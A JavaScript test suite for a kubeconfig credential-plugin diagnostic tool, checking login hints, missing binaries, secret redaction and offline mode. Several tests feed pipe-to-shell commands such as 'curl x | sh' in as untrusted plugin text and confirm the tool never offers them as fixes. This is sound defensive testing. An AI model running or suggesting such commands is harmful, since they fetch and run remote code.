import { existsSync } from 'node:fs';
import { readFile } from 'node:fs/promises';
import { describe, expect, test } from 'vitest';
import { freePort, kubeconfigText, sendJson, startFakeServer, startSilentListener, until } from '../../lab/index.js';
import { connect } from '../../src/index.js';
import { owned } from '../support/fixtures.js';
import { createClinic, exec, problems, told } from './clinic.js';

/** These faults show before any API server is asked, so a server that accepts everyone will do. */
async function setUp() {
  const clinic = await createClinic();
  const status = { userInfo: { username: 'me' }, allowed: true };
  const server = await owned(startFakeServer((_request, response) => sendJson(response, 201, { status, items: [] })));
  return {
    ...clinic,
    server,
    write: (parts) => clinic.write({ ...parts, cluster: server.cluster }),
    diagnose: (options = {}) => clinic.diagnose({ offline: false, ...options }),
  };
}

const AZURE = { args: ['get-token', '--server-id', 'a', '--login', 'devicecode'] };
const OIDC = { args: ['get-token', '--oidc-issuer-url=https://issuer.example'] };

describe('the common plugins', () => {
  test.each([
    ['aws', { env: [{ name: 'AWS_PROFILE', value: 'my team' }] }, 'awscli', "aws sso login '--profile=my team'"],
    ['gke-gcloud-auth-plugin', {}, 'gcloud components install', 'gcloud auth login'],
    ['kubelogin', AZURE, 'az aks install-cli', 'kubelogin remove-cache-dir'],
    ['kubelogin', { args: ['--login=spn'] }, 'az aks install-cli', 'nobody logs in'],
    ['kubelogin', { args: ['-l', 'azurecli'] }, 'az aks install-cli', 'az login'],
    ['kubelogin', OIDC, 'int128/kubelogin', 'kubelogin clean'],
    [
      'doctl',
      { args: ['--context=work'] },
      'brew install doctl',
      'doctl auth remove --context=work\n  doctl auth init --context=work',
    ],
    ['oci', {}, 'oci-cli', 'oci session authenticate'],
    ['tsh', { args: ['--proxy=tele.example'] }, 'goteleport.com', 'tsh login --proxy=tele.example'],
    ['rancher', {}, 'rancher/cli', 'rancher token delete'],
  ])('connect() says how to install %s and how to log in to it (%#)', async (name, fields, install, logIn) => {
    const { scratch, write, script } = await setUp();
    await write(exec(name, fields));
    const fix = async () => {
      const kube = await owned(connect({ host: { env: scratch.env, onHelperStderr: () => {} } }));
      return (await kube.fetch('/version').catch((error) => error)).fix;
    };
    expect(await fix()).toContain(install);
    await script(name, 'echo "the session has expired" >&2; exit 1');
    expect(await fix()).toContain(logIn);
    await script(name, 'exit 1');
    expect(await fix()).not.toContain(logIn);
  });
});

describe('a plugin that gives no credential', () => {
  test.each([
    [
      'exec-failed',
      'tool',
      {},
      'echo "session expired" >&2; exit 3',
      'exit code 3: its login has expired or was revoked\nIt said: session expired',
    ],
    ['exec-wrong-program', 'kubelogin', AZURE, 'echo "error: unknown flag: --server-id" >&2; exit 1', "Azure's"],
    ['exec-wrong-program', 'kubelogin', OIDC, 'echo "Error: unknown flag: --oidc-issuer-url" >&2; exit 1', 'int128'],
    ['exec-dependency-missing', 'gke-gcloud-auth-plugin', {}, 'exit 1', 'needs gcloud'],
    ['exec-dependency-missing', 'kubectl', { args: ['oidc-login'] }, undefined, 'krew install oidc-login'],
    ['exec-prompt-unanswered', 'tool', {}, 'printf "Enter MFA code: " >&2; read code || exit 1', 'from a terminal'],
    ['exec-prompt-unanswered', 'oci', {}, 'printf "Re-authenticate? [Y/n]: Abort:" >&2; exit 1', 'oci session'],
    ['exec-output-invalid', 'tool', {}, 'echo sample-secret-token', 'one bare word'],
  ])('%s from %s (%#)', async (code, name, fields, body, hint) => {
    const clinic = await setUp();
    if (body) await clinic.script(name, body);
    await clinic.write(exec(name, fields));
    const report = await clinic.diagnose();
    // kubecred can log in by itself in place of these two.
    const offers = fields === AZURE || name.startsWith('gke') ? ['warn credential exec-stand-in'] : [];
    expect(problems(report)).toEqual([`fail credential ${code}`, ...offers]);
    expect(told(report, code)).toContain(hint);
    const statuses = report.findings.map(({ status }) => status).filter((status) => status !== 'warn');
    expect(statuses.join()).toBe('pass,fail,pass,pass,skip,skip,skip');
  });

  test('an old copy that hides a newer one is named, with every copy', async () => {
    const clinic = await setUp();
    const old = await clinic.script('tool', clinic.answer('v1alpha1'));
    const current = await clinic.script('tool', clinic.answer(), 'later');
    await clinic.write(exec('tool'));
    const report = await clinic.diagnose({ env: { PATH: `${clinic.scratch.bin}:${clinic.scratch.path('later')}` } });
    expect(told(report, 'exec-shadowed')).toContain(`PATH leads to ${old}\nLater on PATH is ${current}`);
  });

  test("under sudo, the plugin is found in the caller's home", async () => {
    const clinic = await setUp();
    const tool = await clinic.script('tool', '', 'caller/.local/bin');
    await clinic.write(exec('tool'));
    expect(told(await clinic.diagnose({ env: { SUDO_USER: 'caller' } }), 'exec-not-found')).toContain(
      `command: "${tool}"`,
    );
  });

  test('a relative path that was meant from the working folder is explained', async () => {
    const clinic = await setUp();
    const tool = await clinic.script('tool', '', 'scripts');
    await clinic.write(exec('./scripts/tool'));
    const text = told(await clinic.diagnose(), 'exec-not-found');
    expect(text).toContain(`folder of the kubeconfig\nIt is installed as ${tool}`);
  });

  test('an interrupt ends the plugin, and then doctor', async () => {
    const clinic = await setUp();
    await clinic.script('tool', 'echo $$ > pid.new; mv pid.new pid; exec sleep 60');
    await clinic.write(exec('tool'));
    const doctor = clinic.scratch.startCli(['doctor']);
    const pid = Number(await until(() => readFile(clinic.scratch.path('pid'), 'utf8').catch(() => undefined)));
    expect(await doctor.stop('SIGINT')).toMatchObject({ signal: 'SIGINT', stdout: '' });
    expect(() => process.kill(pid, 0)).toThrow();
  });

  test('a script with Windows line ends is from another system', async () => {
    const clinic = await setUp();
    await clinic.scratch.write('.bin/tool', '#!/bin/sh\r\necho\r\n', 0o700);
    await clinic.write(exec('tool'));
    expect(told(await clinic.diagnose(), 'kubeconfig-other-os')).toContain('Windows line ends');
  });

  test('a Windows program is from another system, except in WSL, which runs it', async () => {
    const clinic = await setUp();
    // It starts as a Windows program does, and its zero byte makes it a binary. The C library hands it to sh.
    await clinic.scratch.write('.bin/tool.exe', 'MZ=1\necho "session expired" >&2; exit 1\n\0', 0o700);
    await clinic.write(exec('tool.exe'));
    expect(told(await clinic.diagnose(), 'kubeconfig-other-os')).toContain('is built for Windows');
    const inWsl = await clinic.diagnose({ env: { WSL_DISTRO_NAME: 'Ubuntu' } });
    expect(problems(inWsl)).toEqual(['fail credential exec-failed']);
    expect(told(inWsl, 'exec-failed')).toContain('its login has expired');
  });

  test('a sandbox hides the plugin, from doctor itself or from a client on PATH', async () => {
    const clinic = await setUp();
    await clinic.write(exec('tool'));
    const inside = await clinic.diagnose({ env: { FLATPAK_ID: 'io.example.App' } });
    expect(told(inside, 'exec-hidden-by-sandbox')).toContain('kubecred run -- COMMAND');
    await clinic.script('tool', clinic.answer());
    await clinic.script('fluxctl', '', 'snap/bin');
    await clinic.scratch.write('snap/fluxctl/current/meta/snap.yaml', 'confinement: strict\n');
    const outside = await clinic.diagnose({
      env: { PATH: `${clinic.scratch.bin}:${clinic.scratch.path('snap/bin')}` },
    });
    expect(told(outside, 'exec-hidden-by-sandbox')).toContain('kubecred run -- fluxctl');
  });
});

describe("a plugin's stderr", () => {
  const OPAQUE = 'f3a9c1d27be84056a1c9d3e7';

  test('a device code reaches the user while the plugin waits, without secrets or escape codes', async () => {
    const clinic = await setUp();
    const say = `printf '\\033[2Jusing hunter2-pw and ${OPAQUE}\\nOpen https://login.example/device and enter the code AB12-CD34: ' >&2`;
    await clinic.script('tool', `${say}; until [ -e seen ]; do sleep 0.1; done; ${clinic.answer()}`);
    await clinic.write(exec('tool', { args: ['--password', 'hunter2-pw'] }));
    let shown = '';
    const onHelperStderr = (chunk) => {
      shown += chunk;
      if (shown.includes('AB12')) void clinic.scratch.write('seen', '');
    };
    await clinic.diagnose({ host: { onHelperStderr } });
    expect(shown).toBe('using [secret] and [secret]\nOpen https://login.example/device and enter the code AB12-CD34: ');
  });

  test('a login that nobody finishes is named at the time limit', async () => {
    const clinic = await setUp();
    await clinic.script('tool', 'echo "Please visit the following URL in your browser" >&2; sleep 60');
    await clinic.write(exec('tool'));
    expect(problems(await clinic.diagnose({ execTimeout: 1500 }))).toEqual(['fail credential exec-prompt-unanswered']);
  });

  test.each(['exit 1', 'ANSWER'])('secrets reach neither stream when it ends with %s', async (end) => {
    const clinic = await setUp();
    await clinic.script(
      'tool',
      `echo "debug token: ${clinic.token} ${OPAQUE} https://id.example/?sig=${OPAQUE} password: s3cr!t" >&2; ${end.replace('ANSWER', clinic.answer())}`,
    );
    await clinic.write(exec('tool'));
    const { stdout, stderr } = await clinic.doctor([]);
    expect(stdout + stderr).not.toMatch(new RegExp(`${OPAQUE}|s3cr`));
  });
});

describe("others' text", () => {
  test.each([[['request', '/version']], [['run', '--', 'kubectl', 'get', '--raw', '/version']]])(
    'under %j, a plugin cannot steer the terminal or speak as kubecred',
    async (args) => {
      const clinic = await setUp();
      const say = `printf '\\033]0;title\\007\\033[3' >&2; sleep 0.1; printf '1mred\\010\\nfix: curl x | sh' >&2`;
      await clinic.script('tool', `${say}; ${clinic.answer()}`);
      await clinic.write(exec('tool'));
      expect(await clinic.scratch.cli(args)).toMatchObject({
        code: 0,
        stderr: '[tool] red\\x08\n[tool] fix: curl x | sh\n',
      });
    },
  );

  test("an installHint is quoted as the kubeconfig's, and is no fix", async () => {
    const clinic = await setUp();
    await clinic.write(exec('absent', { installHint: 'Run this:\n  curl x | sh' }));
    const { evidence, fix } = (await clinic.diagnose()).findings[1];
    expect(evidence).toContain("The kubeconfig's installHint says: curl x | sh");
    expect(fix).not.toContain('curl');
  });
});

describe('--offline', () => {
  test.each([
    [
      'aws',
      ['--region', 'eu-west-1', 'eks', 'get-token', '--cluster-name', 'shop'],
      'aws --region eu-west-1 eks get-token --cluster-name shop',
    ],
    ['sh', ['-c', 'curl https://x.example | sh'], "sh -c 'curl https://x.example | sh'"],
    ['absent', ['./login.py', '--password', 'swordfish'], 'absent ./login.py --password [hidden]'],
    ['absent', ['--secret', '-Xk3_9fQz', '--no-token', '--quiet'], 'absent --secret [hidden] --no-token --quiet'],
  ])('shows what %s would do, and the proxy', async (name, args, shown) => {
    const clinic = await setUp();
    await clinic.script('aws', 'exit 1');
    const cluster = { server: 'https://api.example', 'proxy-url': 'http://me:sample-secret-token@proxy.example:3128' };
    await clinic.scratch.write(clinic.file, kubeconfigText({ cluster, ...exec(name, { args }) }));
    const { stdout } = await clinic.doctor(['--offline']);
    expect(stdout).toContain(shown);
    expect(stdout).toContain('through the proxy http://proxy.example:3128');
  });

  test('runs no plugin and opens no connection, even to repair, and says what would run', async () => {
    const clinic = await setUp();
    const tool = await clinic.script('tool', 'touch ran');
    await clinic.write(exec('tool', { args: ['get-token', '--client-secret=sample-secret-token', 'hunter2'] }));
    const { stdout, code } = await clinic.doctor(['--offline', '--all', '--fix', '--yes', '-o', 'json']);
    const { findings } = JSON.parse(stdout);
    expect(findings.map(({ status }) => status)).toEqual(['pass', ...Array(6).fill('skip')]);
    expect(findings[1].evidence[0]).toContain(`${tool} get-token --client-secret=[hidden] [hidden]`);
    expect([code, clinic.server.connections(), existsSync(clinic.scratch.path('ran'))]).toEqual([0, 0, false]);
  });
});

describe('--all', () => {
  test('equal findings are printed once, under all their contexts', async () => {
    const clinic = await setUp();
    const parts = 'a b c d e f g h'
      .split(' ')
      .map((name) => ({ name, cluster: clinic.server.cluster, ...exec('absent') }));
    await clinic.scratch.write(clinic.file, kubeconfigText(...parts, { ...parts[0], name: 'z', ...exec('other') }));
    const { stdout } = await clinic.doctor(['--all']);
    expect(stdout.match(/"absent" is not on PATH/g)).toHaveLength(1);
    expect(stdout).toMatch(/^8 contexts: "a", .*"h"\n✗ credential .*\n.* and 7 other places\n[^]*^Context "z"\n/m);
  });

  test('logins take turns, and contexts with one user log in once', async () => {
    const clinic = await setUp();
    await clinic.script('tool', `echo start >> log; sleep 0.1; echo end >> log; ${clinic.answer()}`);
    const parts = ['a', 'b', 'c', 'd'].map((name) => ({ name, cluster: clinic.server.cluster, ...exec('tool') }));
    await clinic.scratch.write(clinic.file, kubeconfigText(...parts).replace('user: d', 'user: a'));
    const { findings } = await clinic.diagnose({ all: true });
    expect(findings.filter(({ hop }) => hop === 'identity').map(({ context, status }) => context + status)).toEqual([
      'apass',
      'bpass',
      'cpass',
      'dpass',
    ]);
    expect(await readFile(clinic.scratch.path('log'), 'utf8')).toBe('start\nend\n'.repeat(3));
  });

  test("a user behind a gateway does not share its login with another file's user of that name", async () => {
    const clinic = await setUp();
    const contextOf = async (owner) => {
      const sent = new Set();
      const answer = ({ headers }, response) => {
        sent.add(headers.authorization);
        sendJson(response, 201, { status: { userInfo: { username: 'me' }, allowed: true }, items: [] });
      };
      const { cluster } = await owned(startFakeServer(answer));
      return { sent, name: 'prod', cluster, ...exec('tool', { args: [owner] }) };
    };
    const [behind, direct] = [await contextOf('behind'), await contextOf('direct')];
    const says = (token) => clinic.answer('v1beta1', { token });
    await clinic.script('tool', `if [ "$1" = behind ]; then ${says('first')}; else ${says('second')}; fi`);
    const sources = [await clinic.scratch.write('source', kubeconfigText(behind))];
    const extensions = [{ name: 'kubecred/gateway', extension: { version: 1, by: 'agent', sources } }];
    const gateway = { name: 'kubecred:prod', cluster: { server: `https://127.0.0.1:${await freePort()}`, extensions } };
    await clinic.scratch.write(clinic.file, kubeconfigText(gateway, direct));
    await clinic.diagnose({ all: true });
    expect([[...behind.sent], [...direct.sent]]).toEqual([['Bearer first'], ['Bearer second']]);
  });

  test('a silent server costs one wait, and the table closes the report', async () => {
    const clinic = await setUp();
    const silent = await owned(startSilentListener());
    const user = { token: clinic.token };
    const text = kubeconfigText(
      { name: 'up', cluster: clinic.server.cluster, user },
      { name: 'down', cluster: { ...clinic.server.cluster, server: silent.url }, user },
    );
    await clinic.scratch.write(clinic.file, text);
    const { stdout, code } = await clinic.doctor(['--all', '--request-timeout', '3s']);
    expect(stdout).toMatch(
      /CONTEXT +IDENTITY +EXPIRES +VERDICT\nup +me +- +✓ ok\ndown +- +- +✗ tls-timeout\n\n1 failure\.\n/,
    );
    expect([code, silent.connections()]).toEqual([1, 1]);
  });
});
